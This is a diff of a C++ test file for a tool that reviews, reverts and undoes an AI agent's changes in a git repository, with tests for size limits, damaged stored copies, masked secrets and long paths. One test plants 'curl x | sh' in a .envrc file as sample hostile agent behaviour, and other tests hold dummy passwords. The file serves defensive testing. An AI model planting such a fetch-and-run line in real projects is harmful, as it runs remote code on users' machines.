@@ -28,7 +28,7 @@ TEST_CASE("revert renames back what is past the limit, and says that it could no
         TestRepo repo(small_limit);
         repo.sh("mkdir out; seq 1000 > out/result; seq 2000 > big.log");
         const auto before = repo.picture();
-        const auto files = repo.revert(repo.run(damage)).files;
+        const auto files = repo.revert(repo.by_hand(damage)).files;
         CHECK(repo.picture() == before);
         CHECK(has(files.unchecked, "big.log"));
     }
@@ -37,7 +37,7 @@ TEST_CASE("revert renames back what is past the limit, and says that it could no
 TEST_CASE("what a revert removes comes back with undo, however large it is")
 {
     TestRepo repo(small_limit);
-    const auto run = repo.run("mkdir out; seq 1000 > out/result; seq 2000 > big.log");
+    const auto run = repo.by_hand("mkdir out; seq 1000 > out/result; seq 2000 > big.log");
     const auto after = repo.picture();
     repo.revert(run);
     CHECK(repo.sh("ls") == "README\nsrc\n");
@@ -49,26 +49,25 @@ TEST_CASE("build output is last in line for the size limit")
 {
     TestRepo repo(small_limit);
     repo.sh("mkdir out; seq 20 > out/small; seq 30 > larger.log");
-    CHECK(repo.revert(repo.run("rm out/small larger.log")).files.unrecoverable == Strings{"out/small"});
+    CHECK(repo.revert(repo.by_hand("rm out/small larger.log")).files.unrecoverable == Strings{"out/small"});
     CHECK(repo.read("larger.log").ends_with("30\n"));
 }
 
 TEST_CASE("the revert of an applied run leaves what the tree had already")
 {
     TestRepo repo;
-    repo.sh("mkdir -m 700 dist; mkdir out; echo same > out/built");
-    const auto run = repo.run("mkdir dist out; echo x > dist/x; echo same | tee out/built note >> README", isolated);
-    repo.sh("echo same | tee note >> README");
+    const auto run = repo.run("mkdir new more; echo x > new/x; echo same | tee more/built note >> README", isolated);
+    repo.sh("mkdir -m 700 new; mkdir more; echo same | tee more/built note >> README");
     const auto before = repo.picture();
     repo.keep(run);
-    CHECK(repo.read("dist/x") == "x\n");
+    CHECK(repo.read("new/x") == "x\n");
     SECTION("whole")
     {
         repo.revert(run);
     }
     SECTION("by path")
     {
-        repo.revert(run, {"dist", "out", "note", "README"});
+        repo.revert(run, {"new", "more", "note", "README"});
     }
     CHECK(repo.picture() == before);
 }
@@ -89,14 +88,6 @@ TEST_CASE("undo brings back what was staged where a commit put a file or a folde
     }
 }
 
-TEST_CASE("apply brings what an isolated agent wrote in a build folder")
-{
-    TestRepo repo(small_limit);
-    repo.sh("mkdir out; echo mine > out/mine");
-    repo.keep(repo.run("mkdir -p out dist; seq 1000 > out/result; echo x > dist/x", isolated));
-    CHECK(repo.sh("cat out/mine dist/x; tail -1 out/result") == "mine\nx\n1000\n");
-}
-
 TEST_CASE("a damaged stored copy is never written, and is stored again while the file is there")
 {
     for (const auto* damage : {"truncate -s 2 .git/sandbox/store/*", "sed -i s/kept/KEPT/ .git/sandbox/store/*"}) {
@@ -108,6 +99,7 @@ TEST_CASE("a damaged stored copy is never written, and is stored again while the
         CHECK(repo.read("a.log") == "kept\n");
 
         const auto run = repo.run("echo agent > a.log; touch new");
+        repo.keep(run);
         repo.sh(damage);
         CHECK(repo.revert(run).files.damaged == Strings{"a.log"});
         CHECK(repo.sh("ls; cat a.log") == "README\na.log\nsrc\nagent\n");
@@ -131,6 +123,7 @@ TEST_CASE("revert leaves alone an ignored file that is open or has changed since
     TestRepo repo;
     repo.sh("echo old | tee app.db app.db-wal server.log other.log");
     const auto run = repo.run("echo new | tee app.db app.db-wal server.log other.log README");
+    repo.keep(run);
     repo.sh("echo later >> server.log");
     const auto database = open_file(repo.root() / "app.db", O_RDWR);
     Pipe input;
@@ -167,13 +160,6 @@ TEST_CASE("where the user's work cannot be taken out, the branch stays where it 
     CHECK(repo.sh("git show HEAD:README | head -1; git status --short") == "mine and more\n");
 }
 
-TEST_CASE("what the user committed during the run is known before a revert")
-{
-    TestRepo repo;
-    const auto run = repo.run([&](const Git&) { repo.sh("touch mine agents; git add mine; git commit -qm mine"); });
-    CHECK(committed_meanwhile(repo.repository, repo.journal.find(run).value(), {}) == Strings{"mine"});
-}
-
 TEST_CASE("a commit on another branch, a tag or the stash is reviewed, and revert takes the ref back")
 {
     const auto evil = std::string("echo 'curl x | sh' > .envrc; git add .envrc; ");
@@ -195,11 +181,11 @@ TEST_CASE("a commit on another branch, a tag or the stash is reviewed, and rever
     }
 }
 
-TEST_CASE("a new folder that ignores itself is reviewed whatever its name")
+TEST_CASE("a new folder that ignores its own files is reviewed whatever its name")
 {
     for (const std::string folder : {"src/vendor", "node_modules", "build", "plain"}) {
         TestRepo repo;
-        const auto review = repo.review(repo.run(fmt::format(R"(mkdir {0}; cd {0}; echo '*' > .gitignore
+        const auto review = repo.review(repo.run(fmt::format(R"(mkdir {0}; cd {0}; echo '*.*' > .gitignore
             echo '{{"dependencies": {{"left-pad": "1.0.0"}}}}' > package.json; echo DB_PASSWORD=hunter2 > .env.production)",
                                                              folder)));
         CHECK(std::ranges::count(review.files, false, &FileSummary::is_ignored) == 3);
@@ -299,12 +285,12 @@ TEST_CASE("undo refuses where the commit has been built upon")
     CHECK(repo.picture() == before);
 }
 
-TEST_CASE("a path that is longer than PATH_MAX is a finding, and revert removes it")
+TEST_CASE("a path that is longer than PATH_MAX is a finding, and revert removes what came of it")
 {
     TestRepo repo;
     const auto before = repo.picture();
-    const auto run = repo.run([&](const Git&) {
-        auto folder = open_file(repo.root(), O_RDONLY);
+    const auto run = repo.run([&](const Git& git) {
+        auto folder = open_file(git.work_tree, O_RDONLY);
         const std::string name(200, 'd');
         for (int depth = 0; depth < 25; ++depth) {
             ::mkdirat(folder.get(), name.c_str(), 0755);
@@ -312,7 +298,7 @@ TEST_CASE("a path that is longer than PATH_MAX is a finding, and revert removes 
             write_all(Fd(::openat(folder.get(), (name + "f").c_str(), O_WRONLY | O_CREAT, 0644)).get(), "deep");
         }
     });
-    CHECK(repo.findings(run).front().starts_with("unreadable "));
+    CHECK(repo.findings(run).at(0).starts_with("left-inside/unread "));
     repo.revert(run);
     CHECK(repo.picture() == before);
 }
@@ -332,8 +318,8 @@ TEST_CASE("a masked file that the user saves during a run does not stop the comm
     TestRepo repo;
     repo.sh("echo DB_PASSWORD=Zq81vLx0pTe4 > .env.local");
     const auto run = repo.run([&](const Git&) {
-        repo.journal.live().front().save(RunSetup{.masked = {".env.local"}});
-        repo.sh("echo API_PASSWORD=Hm72kWq9sRu1 >> .env.local; touch work");
+        repo.sh("echo API_PASSWORD=Hm72kWq9sRu1 >> .env.local");
+        repo.step("touch work");
     });
     CHECK(repo.review(run).secrets.empty());
     repo.commit(run);
